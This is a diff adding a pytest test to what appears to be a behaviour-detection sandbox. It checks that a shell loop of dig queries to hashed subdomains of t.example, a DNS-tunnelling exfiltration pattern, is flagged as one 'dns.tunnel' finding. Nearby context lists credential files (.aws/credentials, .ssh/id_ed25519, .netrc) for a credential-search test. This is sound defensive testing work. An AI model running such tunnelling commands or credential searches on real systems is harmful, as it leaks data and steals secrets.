@@ -54,6 +54,22 @@ def test_an_exec_has_its_build_id_and_its_launcher(run):
 
 
 @pytest.mark.sealed_only
+def test_a_tunnel_is_one_finding_that_says_what_got_out(run, servers):
+    resolver = servers.dns()
+    name = "$(echo $i | sha1sum | cut -c1-40).t.example"
+    script = f"for i in $(seq 30); do dig +tries=1 +time=1 {name}; done"
+
+    result = run(script)
+
+    (finding,) = findings(result)
+    assert finding.rule == "dns.tunnel"
+    assert 0 < len(resolver.names) < 30
+    assert finding["count"] == 30 - len(resolver.names)
+    assert finding.at("unmapped.tunnel.queries") == len(resolver.names)
+    assert finding.at("unmapped.tunnel.bytes") >= 40 * len(resolver.names)
+
+
+@pytest.mark.sealed_only
 def test_a_search_for_credentials(run, user):
     paths = [".aws/credentials", ".kube/config", ".ssh/id_ed25519", ".pgpass", ".netrc"]
     for path in paths:
